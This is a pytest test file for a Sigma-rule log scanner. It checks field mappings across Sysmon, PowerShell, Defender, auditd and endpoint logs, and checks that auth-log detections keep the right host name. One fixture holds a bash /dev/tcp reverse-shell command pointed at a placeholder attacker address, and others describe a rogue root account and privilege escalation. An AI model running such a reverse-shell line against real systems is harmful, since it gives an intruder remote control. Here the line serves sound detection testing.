"""A Sigma rule matches a source as its shipper stores it, with no `event.original`."""

import json
from pathlib import Path

import pytest
import yaml

from tests.logs import ATTACKER, at

SYSMON = {
    "winlog.channel": "Microsoft-Windows-Sysmon/Operational",
    "process.executable": "C:\\a.exe",
}
CLASSIC = {"winlog.channel": "Windows PowerShell", "winlog.event_id": 400}
MODULE = {"winlog.channel": "Microsoft-Windows-PowerShell/Operational", "winlog.event_id": 4103}
DEFENDER = {"winlog.channel": "Microsoft-Windows-Windows Defender/Operational"}
AUDIT = {"auditd.message_type": "syscall", "auditd.data.syscall": "execve"}


def endpoint(category, type, fields, dataset=None):
    return {
        "event.dataset": dataset or f"endpoint.events.{category}",
        "event.category": [category],
        "event.type": [type],
        "host.os.type": "windows",
        "process.executable": "C:\\a.exe",
        **fields,
    }


def sysmon(code, category, fields):
    return SYSMON | {"event.code": str(code), "event.category": [category]} | fields


# Each has a log source, a selection and a document, in which "right" may stand for "wrong".
CASES = {
    "sysmon network": (
        {"product": "windows", "category": "network_connection"},
        {"Initiated": "true", "DestinationHostname": "right.example"},
        sysmon(
            3, "network", {"network.direction": "egress", "destination.domain": "right.example"}
        ),
    ),
    "sysmon hashes": (
        {"product": "windows", "category": "image_load"},
        {"Hashes|contains": "IMPHASH=RIGHT"},
        sysmon(7, "library", {"file.path": "C:\\b.dll", "file.pe.imphash": "right"}),
    ),
    "classic powershell, raw": (
        {"product": "windows", "category": "ps_classic_start"},
        {"HostApplication|contains": "right", "EngineVersion": "2.0"},
        CLASSIC | {"winlog.event_data.param3": "\tHostApplication=a\nb=right\n\tEngineVersion=2.0"},
    ),
    "classic powershell": (
        {"product": "windows", "category": "ps_classic_start"},
        {"Data|contains|all": ["HostName=right", "EngineVersion=2."]},
        CLASSIC | {"process.title": "right", "powershell.engine.version": "2.0"},
    ),
    "powershell module": (
        {"product": "windows", "category": "ps_module"},
        {
            "ContextInfo|contains": "Host Name = Remote",
            "Payload|contains": 'name="Uri"; value="right',
        },
        MODULE
        | {
            "process.title": "Remote",
            "powershell.command.invocation_details": [
                {"type": "CommandInvocation", "related_command": "iwr", "value": '"iwr"'},
                {
                    "type": "ParameterBinding",
                    "related_command": "iwr",
                    "name": '"Uri"',
                    "value": '"right"',
                },
            ],
        },
    ),
    "defender's spaces": (
        {"product": "windows", "service": "windefend"},
        {"SourceName": "right", "Feature_Name": "Tamper", "NewValue": "0"},
        DEFENDER
        | {
            "winlog.event_data": {
                "Source Name": "right",
                "Feature Name": "Tamper",
                "New_Value": "0",
            }
        },
    ),
    "auditbeat command": (
        {"product": "linux", "service": "auditd"},
        {"type": "EXECVE", "a0": "cp", "a1": "right", "key": "exec"},
        AUDIT | {"event.module": "auditd", "process.args": ["cp", "right"], "tags": ["exec"]},
    ),
    "auditd manager path": (
        {"product": "linux", "service": "auditd"},
        {"type": "PATH", "name": "/right", "SYSCALL": "execve"},
        AUDIT
        | {
            "event.dataset": "auditd_manager.auditd",
            "auditd.paths": [{"name": "/"}, {"name": "/right"}],
        },
    ),
    "filebeat auditd": (
        {"product": "linux", "service": "auditd"},
        {"type": "EXECVE", "a1": "right"},
        {"auditd.log.sequence": 9, "event.action": "execve", "process.args": ["cp", "right"]},
    ),
    "defend registry": (
        {"product": "windows", "category": "registry_set"},
        {"TargetObject": "HKLM\\System\\CurrentControlSet\\right", "Details": "DWORD (0x0000000a)"},
        endpoint(
            "registry",
            "change",
            {
                "registry.path": "HKLM\\SYSTEM\\ControlSet001\\right",
                "registry.data": {"type": "REG_DWORD", "strings": ["10"]},
            },
        ),
    ),
    "defend connection": (
        {"product": "windows", "category": "network_connection"},
        {"Initiated": "true", "User": "CORP\\right"},
        endpoint(
            "network",
            "start",
            {
                "event.action": "connection_attempted",
                "destination.ip": ATTACKER,
                "user": {"domain": "CORP", "name": "right"},
            },
        ),
    ),
    "defend library": (
        {"product": "windows", "category": "image_load"},
        {"ImageLoaded|endswith": "\\right.dll", "Signed": "false"},
        endpoint(
            "library", "start", {"dll.path": "C:\\right.dll", "dll.code_signature.exists": False}
        ),
    ),
    "an unknown agent's file": (
        {"product": "windows", "category": "file_event"},
        {"TargetFilename": "C:\\right", "ParentImage|endswith": "\\b.exe"},
        endpoint(
            "file",
            "creation",
            {"file.path": "\\Device\\HarddiskVolume3\\right", "process.parent.name": "b.exe"},
            dataset="acme.edr",
        ),
    ),
    "a service with a dot": (
        {"product": "onelogin", "service": "onelogin.events"},
        {"notes": "right"},
        {"event.dataset": "onelogin.events", "notes": "right"},
    ),
    "a query apart from its url": (
        {"category": "webserver"},
        {"cs-uri-query|contains": "q=right"},
        {
            "event.dataset": "iis.access",
            "url": {"original": "/a", "path": "/a", "query": "q=right"},
        },
    ),
}


def write_rule(log_source, selection):
    detection = {"selection": selection, "condition": "selection"}
    Path("rules").mkdir()
    rule = {"title": "Mine", "logsource": log_source, "detection": detection}
    Path("rules/mine.yml").write_text(yaml.safe_dump(rule))
    return "--rules", "rules"


@pytest.mark.parametrize(("log_source", "selection", "document"), CASES.values(), ids=CASES)
def test_a_rule_matches_the_stored_document(scan, log_source, selection, document):
    line = json.dumps({"@timestamp": at(0).isoformat()} | document)

    scanned = scan([line.replace("right", "wrong"), line], *write_rule(log_source, selection))

    (alert,) = (each for each in scanned.alerts if each["rule"]["name"] == "Mine")
    assert [each["ref"] for each in alert["logwarden"]["evidence"]] == ["input.log:2"]


def test_reading_a_registry_value_is_not_setting_it(scan):
    rules = write_rule(
        {"product": "windows", "category": "registry_set"}, {"TargetObject": "HKLM\\a"}
    )

    assert scan([endpoint("registry", "access", {"registry.path": "HKLM\\a"})], *rules).names == []


@pytest.mark.parametrize(
    ("code", "status", "outcome"),
    [
        (4624, None, "success"),
        (4625, "0xc000006d", "failure"),
        (4771, "0x18", "failure"),
        (4776, "0xC000006A", "failure"),
        (4776, "0x0", "success"),
        (4768, "0x6", "failure"),
        (4768, "0x0", None),
    ],
)
def test_a_windows_login_names_its_target_and_outcome(scan, code, status, outcome):
    data = {"SubjectUserName": "DC1$", "TargetUserName": "ana", "Status": status}
    data["IpAddress"] = f"::ffff:{ATTACKER}"

    (verdict,) = scan(
        [{"winlog": {"channel": "Security", "event_id": code, "event_data": data}}]
    ).verdicts

    fields = verdict["fields"]
    assert fields.get("event.outcome") == outcome
    if outcome:
        found = fields["event.category"], fields["user.name"], fields["source.ip"]
        assert found == ("authentication", "ana", ATTACKER)


def test_a_raw_sysmon_connection_has_both_ends(scan):
    data = {"SourceIp": "10.0.0.5", "DestinationIp": ATTACKER, "DestinationPort": "443"}

    (verdict,) = scan([SYSMON | {"winlog.event_id": 3, "winlog.event_data": data}]).verdicts

    ends = [verdict["fields"][name] for name in ("source.ip", "destination.ip", "destination.port")]
    assert ends == ["10.0.0.5", ATTACKER, 443]


@pytest.mark.parametrize(
    ("name", "fields"),
    [
        (
            "Second root account created",
            {
                "process.name": "useradd",
                "user": {"name": "sysupd", "id": "0"},
                "system.auth.useradd": {"home": "/root", "shell": "/bin/bash"},
            },
        ),
        (
            "Web server's account became root",
            {
                "process.name": "su",
                "message": "pam_unix(su:session): session opened for user root by www-data(uid=33)",
                "event.action": "logged-on",
                "user": {"name": "www-data", "effective.name": "root"},
            },
        ),
        (
            "Reverse shell",
            {
                "process.name": "sudo",
                "system.auth.sudo.command": f"/bin/bash -i >& /dev/tcp/{ATTACKER}/4444 0>&1",
            },
        ),
    ],
)
def test_agents_auth_log_keeps_its_detections_and_its_host(scan, name, fields):
    stored = {
        "data_stream.dataset": "system.auth",
        "host": {"name": "collector", "hostname": "db1"},
    }

    alerts = [it for it in scan([stored | fields]).alerts if name in it["rule"]["name"]]

    assert [alert["host"]["name"] for alert in alerts] == ["db1"]
